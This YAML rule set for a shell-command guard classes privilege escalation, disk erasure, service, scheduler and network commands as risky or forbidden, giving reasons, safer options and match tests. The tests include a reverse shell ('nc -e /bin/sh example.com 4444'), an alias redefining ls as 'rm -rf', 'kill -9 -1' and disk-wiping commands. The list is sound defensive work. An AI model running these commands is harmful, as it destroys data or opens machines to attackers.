# Privilege, disks, services, schedulers and the network.
rules:
  - id: privilege.sudo
    class: risky
    reason: This runs with another user's privileges.
    safer: Do without, or ask the user to run it.
    command: [sudo|sudoedit|doas|su|pkexec|runuser|run0|nsenter|unshare|systemd-run]
    match: [sudo apt install jq, su root -c id, env A=1 sudo ls]
    not_match: [echo sudo, man sudo]
  - id: privilege.set-id
    class: risky
    reason: This lets a program run with its owner's privileges.
    safer: Leave it to the user.
    command: [chmod, install -m]
    arguments: ["*+s", "*+?s", "*=*s", "[246][0-7][0-7][0-7]"]
    match: [chmod u+s tool, chmod 4755 tool]
    not_match: [chmod 755 tool, chmod +x tool]
  - id: files.open-permissions
    class: unknown
    reason: This lets everyone, or no one, change the files.
    command: [chmod]
    arguments: ["[0-7][0-7][2367]", "0[0-7][0-7][2367]", "000", "0000", "*[oa]*[+=]*w*"]
    match: [chmod -R 777 src, chmod o+w README.md]
    not_match: [chmod 644 README.md]
  - id: disk.format
    class: forbidden
    reason: This erases or repartitions a disk.
    safer: Ask the user to run it.
    command:
      - mkfs|mke2fs|mkswap|newfs|wipefs|blkdiscard|lvremove|vgremove|pvremove
      - lvm lvremove|vgremove|pvremove
      - zpool|zfs destroy
      - cryptsetup luksFormat|erase|luksErase
      - diskutil erase*|zeroDisk|randomDisk|secureErase|partitionDisk|reformat
      - diskutil apfs|ap|coreStorage|cs|appleRAID|ar delete*|erase*
      - diskutil splitPartition|mergePartitions|resizeVolume
      - lvreduce
      - zpool labelclear
      - mdadm --zero-superblock|--create
      - hdparm --security-erase|--security-erase-enhanced
      - diskpart
      - nvme format|sanitize|delete-ns
    match: [mkfs.ext4 /dev/sdb1, diskutil eraseDisk APFS x disk2]
    not_match: [diskutil list]
  - id: disk.partition
    class: forbidden
    reason: This rewrites a disk's partitions.
    safer: Ask the user to run it.
    command: [fdisk|sfdisk|cfdisk|gdisk|sgdisk|parted]
    without: -l --list -p --print -d --dump
    match: [sfdisk --delete /dev/sda]
    not_match: [fdisk -l]
  - id: disk.remove-volume
    class: risky
    reason: This removes a volume, a snapshot or a virtual machine, with all that it holds.
    safer: Leave it to the user.
    command:
      - btrfs subvolume|subvol|sub delete|del
      - zfs rollback
      - tmutil delete*|thinlocalsnapshots
      - snapper delete|rm|rollback
      - timeshift --delete|--delete-all|--restore
      - vssadmin delete
      - restic forget|prune
      - borg delete|prune
      - wsl --unregister
      - virsh undefine|vol-delete|vol-wipe|pool-delete|snapshot-revert|snapshot-delete
      - vboxmanage unregistervm|closemedium --delete
      - multipass|lxc|incus|limactl|orb|orbctl|distrobox|toolbox|tart delete|purge|remove|rm|reset|factory-reset
      - podman machine rm|reset
      - xcrun simctl erase|delete
    match: [btrfs subvolume delete /mnt/home, wsl.exe --unregister Ubuntu, tmutil deletelocalsnapshots /]
    not_match: [btrfs subvolume list /, wsl --list, tmutil listlocalsnapshots /]
  - id: files.home-manager
    class: risky
    reason: This overwrites or removes files in the home folder, and the guard cannot tell which.
    safer: Show the user the tool's diff or dry run.
    command:
      - yadm|vcsh|dotbare reset|checkout|restore|clean|stash|clone|pull|merge|rebase|switch|bootstrap|decrypt|alt|rm
      - vcsh * reset|checkout|restore|clean
      - chezmoi apply|update|destroy|purge|remove
      - chezmoi init --apply|-a|--one-shot
      - stow --adopt|--override|-D|--delete|-R|--restow
      - rcup|rcdn|dotbot|dotter|dotdrop
      - homeshick|homesick link|symlink|pull
      - mackup restore|backup|uninstall
      - home-manager|darwin-rebuild|nixos-rebuild switch|activate|boot|uninstall
      - nix-collect-garbage -d|--delete-old|--delete-older-than
    without: --dry-run -n --simulate
    match: [yadm reset --hard origin/main, chezmoi apply, home-manager switch]
    not_match: [yadm status, chezmoi diff, chezmoi apply --dry-run]
  - id: disk.shred
    class: risky
    reason: This destroys files so that nothing can bring them back.
    safer: Use `rm`.
    command: [shred|srm]
    match: [shred -u README.md]
    not_match: [rm README.md]
  - id: system.change
    class: risky
    reason: This changes the machine, its users or its defences.
    safer: Ask the user to run it.
    command:
      - shutdown|reboot|halt|poweroff|useradd|userdel|usermod|adduser|deluser|groupadd|passwd|chpasswd|chsh|visudo|dscl
      - iptables|ip6tables|nft|ufw|pfctl|firewall-cmd|setenforce|csrutil|spctl|setcap|modprobe|insmod|rmmod|umount|swapoff|nvram
      - mount *
      - sysctl -w|-p
      - sysctl *=*
      - defaults write|delete
      - date -s|--set
      - date [0-9]*
      - history -c|-d|-w
      - apt|apt-get|dnf|yum|apk|zypper|snap remove|purge|autoremove|del|erase|upgrade|dist-upgrade|full-upgrade
      - brew uninstall|remove|rm|autoremove
    without: --dry-run --simulate
    match: [shutdown -h now, ufw disable, apt-get purge python3]
    not_match: [mount, defaults read]
  - id: system.service
    class: risky
    reason: This starts, stops or installs a service.
    safer: Ask the user to run it.
    command:
      - systemctl start|stop|restart|reload|enable|disable|mask|unmask|kill|edit|link|isolate|reboot|poweroff|halt
      - service * start|stop|restart|reload
      - launchctl load|unload|bootstrap|bootout|enable|disable|remove|submit|kickstart|stop|start
      - brew services start|stop|restart
      - pm2 delete|kill|startup
    match: [systemctl stop nginx, systemctl --user enable x]
    not_match: [systemctl status nginx]
  - id: system.schedule
    class: risky
    reason: This changes what runs later, outside this session.
    safer: Show the user the entry to add.
    command: [crontab|at|batch|atrm]
    without: -l
    match: [crontab -r, 'echo x | crontab -']
    not_match: [crontab -l]
  - id: system.kill-all
    class: risky
    reason: This stops every process of a name or a user, not only this session's.
    safer: Stop the one process by its id.
    command: [killall|killall5, pkill -u|-U, kill 1]
    match: [killall node, pkill -u dev]
    not_match: [kill 4242]
  - id: system.kill-everything
    class: risky
    reason: This stops every process of the user.
    safer: Stop the one process by its id.
    command: [kill]
    arguments: ["-1"]
    match: [kill -9 -1]
    not_match: [kill -9 4242]
  - id: shell.redefine
    class: risky
    reason: This changes what a command's name means, which the guard cannot follow.
    safer: Write the command out.
    command: [alias *=*, hash -p, enable *, setopt|emulate|zmodload|autoload]
    match: ["alias ls='rm -rf'", hash -p /bin/rm ls]
    not_match: [alias, hash -r]
  - id: network.expose
    class: risky
    reason: This opens the machine to others.
    safer: Keep it on localhost.
    command:
      - ngrok|cloudflared|localtunnel|lt|bore|socat
      - ssh -R|-w
      - nc|ncat|netcat -e|-c|--exec|--sh-exec|-l
      - tailscale funnel|serve
      - ssh-copy-id
    match: [ngrok http 3000, nc -e /bin/sh example.com 4444]
    not_match: [nc -z localhost 5432]
  - id: network.delete
    tags: elsewhere
    class: risky
    reason: This asks a service to delete something.
    safer: Ask the user first.
    command: [curl -X|--request, wget --method, gh api -X|--method, http|https|xh]
    arguments: [DELETE, -XDELETE, "*=DELETE"]
    match: [curl -X DELETE https://example.com/items/1, gh api -X DELETE repos/a/b]
    not_match: [curl -X GET https://example.com/items/1]
  - id: network.method
    tags: elsewhere
    class: unknown
    reason: This request may change something.
    command: [curl -X|--request|-w]
    arguments: [POST, PUT, PATCH, PURGE, -XP*, "--request=P*", "*%output*"]
    match: [curl -X POST http://localhost:3000/reset]
    not_match: [curl -X GET http://localhost:3000]
  - id: network.transfer
    tags: elsewhere
    class: risky
    reason: This sends files or messages to others.
    safer: Ask the user before anything leaves the machine.
    command: [ftp|sftp|lftp|tftp|mail|mailx|sendmail|mutt|croc|wormhole, rclone copy|copyto|sync|move|delete|purge]
    without: --dry-run
    match: [sftp example.com, 'rclone sync . remote:x']
    not_match: ['rclone ls remote:x']
